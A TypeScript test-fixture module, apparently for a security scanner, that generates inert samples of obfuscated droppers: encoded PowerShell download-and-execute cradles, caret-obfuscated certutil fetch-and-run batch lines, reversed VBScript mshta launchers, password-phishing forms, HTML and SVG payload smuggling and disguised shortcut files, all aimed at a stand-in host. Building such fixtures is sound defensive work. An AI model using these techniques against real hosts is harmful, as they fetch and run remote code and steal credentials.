// Inert stand-ins for the documented tricks of scripts, shortcuts and pages. Every address is reserved.
import { gzipSync, zipSync } from 'fflate';
import { toBase64 } from '@exodus/bytes/base64.js';
import { hex } from '../bytes/bytes.ts';
import { buildShortcut, encodedCommand, utf16 } from '../samples/shortcuts.ts';
import { ascii, buildPe, concat } from '../samples/writer/build-pe.ts';

export const HIDDEN_ADDRESS = 'https://stage.invalid/a';

const FETCH = `IEX (New-Object Net.WebClient).DownloadString('${HIDDEN_ADDRESS}')`;
const JS_FETCH = `var x = new ActiveXObject("MSXML2.XMLHTTP"); x.open("GET", "${HIDDEN_ADDRESS}"); WScript.CreateObject("WScript.Shell").Run("a");`;
const POWERSHELL = '..\\..\\Windows\\System32\\WindowsPowerShell\\v1.0\\powershell.exe';
const codesOf = (text: string): number[] => [...ascii(text)];
const zippedProgram = (): string =>
  toBase64(zipSync({ 'a.exe': buildPe() }, { mtime: '2020-01-01' }));
const save = (bytes: string): string =>
  `var a = document.createElement('a'); a.href = URL.createObjectURL(new Blob([${bytes}])); a.download = 'a.zip'; a.click();`;

type Builders = Record<string, () => Uint8Array>;

function texts(builders: Record<string, () => string>): Builders {
  return Object.fromEntries(
    Object.entries(builders).map(([name, build]) => [name, () => ascii(build())]),
  );
}

/** Each would reach `HIDDEN_ADDRESS`. */
export const HIDING_AN_ADDRESS: Builders = {
  ...texts({
    'encoded.bat': () => `@echo off\r\npowershell -nop -eNc ${encodedCommand(FETCH)}\r\n`,
    'encoded twice.cmd': () =>
      `powershell /e ${encodedCommand(`powershell -ec ${encodedCommand(FETCH)}`)}`,
    'carets.bat': () => 'c^ertu^til -url^cache -f h^ttps://stage.inva^lid/a a.exe & s^tart a.exe',
    'variables.bat': () =>
      'set a=cu\r\nset "b=rlxx"\r\nset u=https://stage.\r\n%a%%b:~0,2% %u%invalid/a -o a.exe\r\nstart a.exe',
    'ticks.ps1': () =>
      "I`E`X (New-Object Net.Web`Client).\"Down`loadString\"('https://sta'+'ge.invalid/a')",
    'format.ps1': () =>
      `&("{1}{0}" -f 'ex','i') (&("{1}{0}" -f 'WebRequest','Invoke-') ("{1}{0}" -f 'ge.invalid/a','https://sta'))`,
    'base64.ps1': () =>
      `iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('${btoa(FETCH)}')))`,
    'gzip.ps1': () =>
      `$s = New-Object IO.Compression.GzipStream([Convert]::FromBase64String('${toBase64(gzipSync(ascii(FETCH), { mtime: 0 }))}')); iex $s`,
    'hidden window.ps1': () =>
      `powershell -WindowStyle Hidden -c "iwr ${HIDDEN_ADDRESS} -OutFile a.exe"`,
    'codes.js': () => `eval(String.fromCharCode(${codesOf(JS_FETCH)}));`,
    'escapes.js': () => `eval("${hex(ascii(JS_FETCH)).replace(/../g, '\\x$&')}");`,
    'chr.vbs': () =>
      `Execute(${codesOf(`CreateObject("WScript.Shell").Run "mshta ${HIDDEN_ADDRESS}"`)
        .map((code) => `Chr(${code + 3}-3)`)
        .join(' & ')})`,
    'reversed.vbs': () =>
      `CreateObject(StrReverse("llehS.tpircSW")).Run StrReverse("a/dilavni.egats//:sptth athsm")`,
    'filler.wsf': () =>
      `<job><script language="VBScript">CreateObject("WScript.Shell").Run Replace("ms@@hta ht@@tps://stage.inv@@alid/a", "@@", "")</script></job>`,
    'window.hta': () =>
      `<html><script language="VBScript">CreateObject("WScript.Shell").Run "powershell -enc ${encodedCommand(FETCH)}", 0</script></html>`,
    'form.html': () =>
      `<html><form action="${HIDDEN_ADDRESS}" method="post"><input type="password"></form></html>`,
    'script form.html': () =>
      `<html><input type="password" id="p"><script>fetch(atob("${btoa(HIDDEN_ADDRESS)}"), { body: p.value })</script></html>`,
    'written form.html': () =>
      `<script>document.write(atob("${btoa(`<form action="${HIDDEN_ADDRESS}"><input type=password></form>`)}"))</script>`,
    'redirect.svg': () =>
      `<svg xmlns="http://www.w3.org/2000/svg"><script><![CDATA[ location.href = atob("${btoa(HIDDEN_ADDRESS)}") ]]></script></svg>`,
    'search.url': () => `[InternetShortcut]\r\nURL=mhtml:${HIDDEN_ADDRESS}\r\n`,
  }),
  'wide.ps1': () => utf16(`\ufeffpowershell -enc ${encodedCommand(FETCH)}`),
  'invoice.lnk': () =>
    buildShortcut({
      target: POWERSHELL,
      arguments: `-w hidden -enc ${encodedCommand(FETCH)}`,
      icon: 'C:\\Program Files\\Adobe\\Acrobat.exe',
    }),
  'padded.lnk': () =>
    buildShortcut({
      target: 'C:\\Windows\\System32\\mshta.exe',
      arguments: ' '.repeat(300) + HIDDEN_ADDRESS,
    }),
};

/** Each holds a small inert program. */
export const HIDING_A_PROGRAM: Builders = {
  ...texts({
    'certutil.bat': () =>
      `certutil -decode %0 a.exe & start a.exe\r\n-----BEGIN CERTIFICATE-----\r\n${toBase64(buildPe()).replace(/.{64}/g, '$&\r\n')}\r\n-----END CERTIFICATE-----`,
    'loader.ps1': () => `[Reflection.Assembly]::Load([byte[]](${[...buildPe()]}))`,
    'hex.vbs': () =>
      `d = "${hex(buildPe())}"\r\nSet s = CreateObject("ADODB.Stream")\r\ns.SaveToFile "a.exe"`,
    'smuggler.html': () => `<html><script>${save(`atob('${zippedProgram()}')`)}</script></html>`,
    'hidden element.html': () =>
      `<div id="d" hidden>${zippedProgram()}</div><script>${save('atob(d.textContent)')}</script>`,
    'masked.svg': () =>
      `<svg><script>var b = [${[...buildPe()].map((byte) => byte ^ 42)}]; ${save('b.map((x) => x ^ 42)')}</script></svg>`,
  }),
  'carrier.lnk': () =>
    concat(
      buildShortcut({ target: 'cmd.exe', arguments: '/c findstr MZ *.lnk > a.exe' }),
      buildPe(),
    ),
};

const {
  'encoded twice.cmd': batch,
  'format.ps1': powershell,
  'chr.vbs': vbscript,
  'invoice.lnk': lnk,
  'search.url': url,
} = HIDING_AN_ADDRESS;

export const SCRIPT_FIXTURES: Builders = {
  'a.cmd': batch,
  'a.ps1': powershell,
  'a.vbs': vbscript,
  'a.lnk': lnk,
  'a.url': url,
  'a.html': HIDING_AN_ADDRESS['written form.html'],
};
